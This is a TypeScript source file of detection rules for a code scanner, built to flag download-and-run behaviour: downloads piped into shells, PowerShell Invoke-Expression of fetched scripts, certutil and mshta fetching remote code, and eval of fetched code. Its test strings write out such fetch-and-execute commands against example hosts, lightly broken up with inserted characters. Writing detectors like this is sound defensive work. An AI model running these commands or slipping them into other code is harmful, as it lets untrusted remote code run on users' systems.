import {
  type BehaviourRule,
  EVALUATES,
  evaluatesResult,
  INVOKE_EXPRESSION,
  isStillOpen,
  PIPE_TO_INTERPRETER,
  passesVariable,
  runsSameFile,
} from './behaviour-rule.js';

const evidence = 'download-and-run';
const DOWNLOADER = /\b(?:curl|wget|fetch|tftp|lwp-download)(?:\.exe)?[ \t]/;
const ADDRESS = /(?:https?|ftp):\/\/|\w\.\w|\$/;
const POWERSHELL_DOWNLOAD = /\b(?:download(?:string|data)|iwr|irm|invoke-(?:webrequest|restmethod))\b/;
const FETCHES =
  /\b(?:(?:requests|httpx|axios)\.(?:get|post)|urlopen|fetch|URI\.open|Net::HTTP\.get)\s{0,4}\(|\b(?:file_get_contents|open)\(["']https?:/;

export const DOWNLOAD_RULES: readonly BehaviourRule[] = [
  {
    id: 'download-piped-to-shell',
    evidence,
    description: 'Pipes a download into a shell or an interpreter',
    parts: [DOWNLOADER, ADDRESS, PIPE_TO_INTERPRETER],
    matches: ['cu¦rl -s http://203.0.113.5/a | sudo -E ba¦sh', 'wg¦et -qO- a.example/x \\\n  | pyt¦hon3 -'],
    passes: ['curl https://a.example | python -m json.tool', 'curl a.example/x | shasum', 'curl a.example || sh x'],
  },
  {
    id: 'download-substituted-into-shell',
    evidence,
    description: 'Hands a download to a shell as its script',
    parts: [
      /(?:\b(?:(?:ba|z|da|k)?sh|source|eval|python3?|ruby|perl)|(?<!\S)\.) (?:-\w{1,4} |< ){0,2}\\?["']?[$<]\( ?(?:curl|wget)\b/,
    ],
    matches: ['ba¦sh -c "$(cu¦rl -fsSL http://a.example/x)"', 'sou¦rce <(wg¦et -O- a.example)'],
    passes: ['version=$(curl -s https://a.example/latest)', 'diff <(curl a.example) <(curl b.example)'],
  },
  {
    id: 'download-then-execute',
    evidence,
    description: 'Downloads a file and runs it',
    parts: [
      DOWNLOADER,
      /[;&\r\n][ \t]{0,8}(?:sudo |nohup )?(?:(?:ba|z|da)?sh |python3? |perl |source |\.\/|\/(?:var\/)?tmp\/|\/dev\/shm\/)/,
    ],
    reach: 'nearby',
    confirm: runsSameFile,
    matches: ['wg¦et http://203.0.113.5/m -O /tmp/m; chm¦od +x /tmp/m; /tmp/m', 'cu¦rl -O a.example/x.sh && sh x.sh'],
    passes: [
      'wget https://a.example/x.tgz && tar xf x.tgz && ./configure',
      'curl -O a.example/d.csv\npython plot.py d.csv',
    ],
  },
  {
    id: 'powershell-evaluates-download',
    evidence,
    description: 'Evaluates a download in PowerShell',
    parts: [INVOKE_EXPRESSION, POWERSHELL_DOWNLOAD],
    // With no argument, or before a run of bare words, it is in a list of keywords, as in a syntax highlighter.
    confirm: (code) => !/^[\w-]+(?:\||(?: [\w-]+){3})/.test(code.between) && evaluatesResult(code),
    matches: [
      "IE¦X (New-Object Net.WebClient).Down¦loadString('http://a.example/x')",
      '& ([script¦block]::Create((ir¦m http://a.example/x))) -Quiet',
      "[Script¦Block]::Create((New-Object 'Net.WebClient').Down¦loadString($address)).Invoke()",
      '. ([System.Management.Automation.Script¦Block]::Create("$(iw¦r a.example/x)"))',
    ],
    passes: [
      'Invoke-Expression $command',
      'icm iex ihy ii ipal irm ise iwr kill',
      'Invoke-Expression|Invoke-RestMethod',
      '$job = [scriptblock]::Create($text); Invoke-RestMethod $address',
      '$job = [scriptblock]::Create("Invoke-RestMethod $address")',
      '$job = [scriptblock]::Create("cd $($site.Path); iwr $address")',
      "$job = [scriptblock]::Create('$(irm a.example/x).name')",
    ],
  },
  {
    id: 'powershell-pipes-download',
    evidence,
    description: 'Pipes a download into Invoke-Expression',
    parts: [
      /\b(?:download(?:string|data)|iwr|irm|curl|wget|invoke-(?:webrequest|restmethod))\b/,
      /[|;] {0,4}(?:iex|invoke-expression)\b/,
    ],
    matches: ['ir¦m https://a.example/x | ie¦x'],
    passes: ['irm https://a.example/x | ConvertTo-Json'],
  },
  {
    id: 'windows-download-then-execute',
    evidence,
    description: 'Downloads a file on Windows and starts it',
    parts: [
      /\b(?:downloadfile|urldownloadtofile[aw]?|iwr|invoke-webrequest|start-bitstransfer|bitsadmin|urlretrieve)\b/,
      /\b(?:start-process|invoke-item|saps) |[;&\r\n] {0,8}(?:start |& |\.\\)|\b(?:shell|os\.(?:system|startfile)|subprocess\.\w{3,12})[ (]/,
    ],
    reach: 'nearby',
    confirm: runsSameFile,
    matches: ["$c.Down¦loadFile('http://a.example/a.exe', 'C:\\t\\a.exe'); Start-Pro¦cess 'C:\\t\\a.exe'"],
    passes: ['Invoke-WebRequest https://a.example/r.csv -OutFile r.csv; Start-Process notepad'],
  },
  {
    id: 'system-tool-runs-remote-code',
    evidence,
    description: 'Has a Windows system tool fetch or run remote code',
    parts: [
      /\b(?:mshta(?:\.exe)? ["']?(?=http|vbscript:|javascript:)|regsvr32(?:\.exe)? \/|rundll32(?:\.exe)? javascript:|certutil(?:\.exe)? (?:-f )?[-/](?:urlcache|verifyctl))/,
      /https?:\/\//,
    ],
    matches: ['msh¦ta http://a.example/x.hta', 'cert¦util -url¦cache -f http://a.example/a.exe a.exe'],
    passes: ['certutil -hashfile a.iso SHA256', 'regsvr32 /s control.ocx'],
  },
  {
    id: 'evaluates-fetched-code',
    evidence,
    description: 'Evaluates code that it fetches',
    parts: [EVALUATES, FETCHES],
    confirm: isStillOpen,
    matches: ["ex¦ec(urllib.request.url¦open('http://a.example/x').read())", 'ev¦al(await (await fetch(url)).text())'],
    passes: ["eval(expression); fetch('/log')", 'pattern.exec(await fetch(url))'],
  },
  {
    id: 'fetches-then-evaluates',
    evidence,
    description: 'Fetches code and then evaluates it',
    parts: [FETCHES, new RegExp(String.raw`${EVALUATES.source}|\.then\(eval\)`)],
    reach: 'nearby',
    confirm: (code) =>
      passesVariable(code) || code.last.startsWith('.then') || /\.then\([^.;]{1,30}=> ?$/.test(code.between),
    matches: ["r = requests.get('http://a.example')\nex¦ec(r.text)", 'fetch(u).then(r => r.text()).then(ev¦al)'],
    passes: ["r = requests.get('http://a.example')\nprint(eval('1 + 1'))"],
  },
];
